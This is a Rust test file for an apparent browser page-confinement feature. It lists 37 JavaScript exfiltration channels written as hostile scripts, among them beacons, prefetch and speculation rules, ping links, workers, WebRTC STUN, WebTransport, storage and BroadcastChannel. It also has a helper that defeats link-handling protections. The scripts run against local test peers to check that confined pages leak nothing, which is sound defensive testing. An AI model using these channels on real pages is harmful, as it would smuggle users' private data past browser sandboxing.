//! Hostile scripts, in pairs of runs. With one secret the script tries a way out, and with the other
//! it does nothing. Another site, the lower routes and a public page must see the same.

use std::net::UdpSocket;
use std::time::{Duration, Instant};

use super::Tab;
use crate::support::*;

const CHANCE: Duration = Duration::from_millis(350);

/// Its last lines undo what the host's script does about links, since a hostile page can.
const HELPERS: &str = "const add = html => document.body.append(document.createRange().createContextualFragment(html));\
    const blob = (text, type) => URL.createObjectURL(new Blob([text], { type }));\
    const link = (to, more = '') => add(`<a href='${to}' ${more} style='position: fixed; inset: 0'></a>`);\
    for (const kind of ['click', 'auxclick']) addEventListener(kind, event => event.stopImmediatePropagation(), true);\
    Event.prototype.preventDefault = () => {};";

/// A name, a script that sends to `@`, and the mouse's button that the reader then presses.
type Way = (&'static str, &'static str, Option<u8>);

/// Each is aimed at another site, and then at a public route.
const REQUESTS: [Way; 22] = [
    ("fetch", "fetch('@', { mode: 'no-cors' })", None),
    (
        "no-cookie",
        "fetch('@', { mode: 'no-cors', credentials: 'omit' })",
        None,
    ),
    ("beacon", "navigator.sendBeacon('@')", None),
    ("image", "new Image().src = '@'", None),
    ("css", "add(`<p style='background: url(@)'>text`)", None),
    ("module", "import('@')", None),
    (
        "form",
        "add(`<form method=post action='@'></form>`); document.forms[0].submit()",
        None,
    ),
    ("ping", "link('echo', `ping='@'`)", Some(0)),
    ("prefetch", "add(`<link rel=prefetch href='@'>`)", None),
    (
        "speculation",
        "add(`<script type=speculationrules>{\"prefetch\": [{\"urls\": [\"@\"]}]}<\\/script>`)",
        None,
    ),
    (
        "worker",
        "new Worker(blob(`fetch('@', { mode: 'no-cors' })`, 'text/javascript'))",
        None,
    ),
    ("served-worker", "new Worker('/private/worker?@')", None),
    (
        "window",
        "onmousedown = () => document.open('@', '', '')",
        Some(0),
    ),
    (
        "blob-frame",
        "add(`<iframe src='${blob(`<img src='@'>`, 'text/html')}'>`)",
        None,
    ),
    (
        "data-frame",
        "add(`<iframe src=\"data:text/html,<img src='@'>\">`)",
        None,
    ),
    ("location", "location = '@'", None),
    (
        "top-location",
        "onmousedown = () => top.location = '@'",
        Some(0),
    ),
    (
        "refresh",
        "add(`<meta http-equiv=refresh content='0; url=@'>`)",
        None,
    ),
    (
        "blob-document",
        "location = blob(`<script>location = '@'<\\/script>`, 'text/html')",
        None,
    ),
    (
        "redirect",
        "fetch('/private/moved', { mode: 'no-cors' })",
        None,
    ),
    ("click", "link('@')", Some(0)),
    ("middle-click", "link('@')", Some(1)),
];

const CONNECTIONS: [Way; 7] = [
    ("download", "link('@', 'download')", Some(0)),
    (
        "websocket",
        "new WebSocket('@'.replace('http', 'ws'))",
        None,
    ),
    ("preconnect", "add(`<link rel=preconnect href='@'>`)", None),
    (
        "preconnect-blank",
        "add('<iframe>'); frames[0].document.body.innerHTML = `<link rel=preconnect href='@'>`",
        None,
    ),
    (
        "preconnect-srcdoc",
        "add(`<iframe srcdoc=\"<link rel=preconnect href='@'>\">`)",
        None,
    ),
    (
        "webrtc",
        "c = new RTCPeerConnection({ iceServers: [{ urls: 'stun:UDP' }] }); c.createDataChannel(''); c.setLocalDescription()",
        None,
    ),
    ("webtransport", "new WebTransport('https://UDP/')", None),
];

/// Each leaves something in the browser, which the second script reads on a public page.
const LEFT_BEHIND: [(&str, &str, &str); 8] = [
    (
        "local-storage",
        "localStorage.left = 1",
        "localStorage.left",
    ),
    (
        "session-storage",
        "sessionStorage.left = 1",
        "sessionStorage.left",
    ),
    (
        "cookie",
        "document.cookie = 'left=1; path=/'",
        "document.cookie.includes('left')",
    ),
    (
        "own-cookie",
        "cookieStore.set({ name: 'real', value: '1', sameSite: 'none', partitioned: true })",
        "cookieStore.get('real')",
    ),
    (
        "indexed-db",
        "indexedDB.open('left')",
        "indexedDB.databases().then(all => all.length)",
    ),
    ("cache", "caches.open('left')", "caches.has('left')"),
    ("name", "window.name = 'left'", "window.name == 'left'"),
    (
        "service-worker",
        "navigator.serviceWorker.register('/worker')",
        "navigator.serviceWorker.getRegistrations().then(all => all.length)",
    ),
];

struct Trial {
    tab: Tab,
    is_confined: bool,
    tried: usize,
    leaked: Vec<String>,
}

impl Trial {
    fn run(mode: &str) -> Self {
        let mut trial = Self {
            tab: Tab::on(&pages_site("kind = 'accounts'", mode)),
            is_confined: mode == "confined",
            tried: 0,
            leaked: Vec::new(),
        };
        let worker = "200\ncontent-type: text/javascript\n\nif (location.search) fetch(location.search.slice(1), { mode: 'no-cors' })";
        trial.tab.server.write("pages/worker", worker);
        let silent = trial.sent(("nothing", "", Some(0)), false);
        assert!(
            !silent
                && !LEFT_BEHIND
                    .iter()
                    .any(|(_, _, read)| trial.is_left("", read))
        );
        for way in REQUESTS {
            trial.note(format!("{}-away", way.0), |trial| trial.sent(way, false));
            trial.note(format!("{}-home", way.0), |trial| trial.sent(way, true));
        }
        for way in CONNECTIONS {
            trial.note(way.0.to_owned(), |trial| trial.sent(way, false));
        }
        for (name, leave, read) in LEFT_BEHIND {
            trial.note(name.to_owned(), |trial| trial.is_left(leave, read));
        }
        trial.note("broadcast".to_owned(), Self::is_heard_in_another_tab);
        trial
    }

    fn note(&mut self, name: String, leaks: impl Fn(&Self) -> bool) {
        self.tried += 1;
        if leaks(self) {
            self.leaked.push(name);
        }
    }

    fn open(&self, path: &str, script: &str) {
        self.tab.server.page(
            "attack",
            "",
            &format!("<body>Ready<script>{HELPERS}\nwindow.attack = () => {{ {script} }}</script>"),
        );
        self.tab.visit(&self.tab.url(path));
        if self.is_confined {
            self.tab.enter_frame();
        }
        self.tab.shows("Ready");
    }

    /// Whether anyone below hears of the script, even once the reader has reloaded the tab.
    fn sent(&self, (name, script, button): Way, is_for_home: bool) -> bool {
        let (elsewhere, udp) = (Peer::start(), UdpSocket::bind("127.0.0.1:0").unwrap());
        udp.set_nonblocking(true).unwrap();
        let mark = format!("/open/leak-{name}.");
        let origin = match (is_for_home, self.is_confined) {
            (false, _) => elsewhere.url.clone(),
            (true, true) => self
                .tab
                .url("")
                .replace("127.0.0.1", "difc-frame.localhost"),
            (true, false) => self.tab.url(""),
        };
        let to = origin + &mark;
        (self.tab.server).write("pages/moved", format!("302\nlocation: {to}\n\n"));
        let udp_address = udp.local_addr().unwrap().to_string();
        self.open(
            "/private/attack",
            &script.replace('@', &to).replace("UDP", &udp_address),
        );
        self.tab.evaluate("setTimeout(attack)");
        self.tab.leave_frame();
        button.inspect(|button| self.tab.press(*button, 1));

        let has_leaked = || {
            elsewhere.connections() > 0
                || udp.peek(&mut [0]).is_ok()
                || self.tab.server.read("open/seen").contains(&mark)
        };
        self.wait_for(name != "nothing", has_leaked);
        if ["location", "refresh", "blob-document", "click"].contains(&name) {
            self.tab.press_own("refresh");
            self.wait_for(true, has_leaked);
        }
        self.tab.close_tabs();
        let outcome = has_leaked();
        elsewhere.stop();
        outcome
    }

    fn is_left(&self, leave: &str, read: &str) -> bool {
        if !leave.is_empty() {
            self.open("/private/attack", leave);
            self.tab.evaluate("attack()");
            std::thread::sleep(CHANCE);
        }
        self.open("/open/attack", "");
        self.tab
            .run(&format!("Promise.resolve({read}).then(Boolean)"))
            == "true"
    }

    fn is_heard_in_another_tab(&self) -> bool {
        self.open("/open/attack", "window.channel = new BroadcastChannel('c'); channel.onmessage = () => window.heard = true");
        self.tab.evaluate("attack()");
        let public = self.tab.new_tab();
        self.open(
            "/private/attack",
            "new BroadcastChannel('c').postMessage(1)",
        );
        self.tab.evaluate("attack()");
        std::thread::sleep(CHANCE);
        self.tab.show_tab(&public);
        if self.is_confined {
            self.tab.enter_frame();
        }
        self.tab.run("!!channel && window.heard") == "true"
    }

    fn wait_for(&self, may_leak: bool, has_leaked: impl Fn() -> bool) {
        let deadline = Instant::now()
            + if may_leak && !self.is_confined {
                PATIENCE / 20
            } else {
                CHANCE
            };
        eventually("a leak", || has_leaked() || Instant::now() > deadline);
    }
}

#[test]
fn no_script_gets_anything_out() {
    assert_eq!(Trial::run("confined").leaked, [""; 0]);
}

#[test]
fn unconfined_each_of_the_same_scripts_does() {
    let trial = Trial::run("unconfined");
    assert_eq!(trial.leaked.len(), trial.tried, "only {:?}", trial.leaked);
}
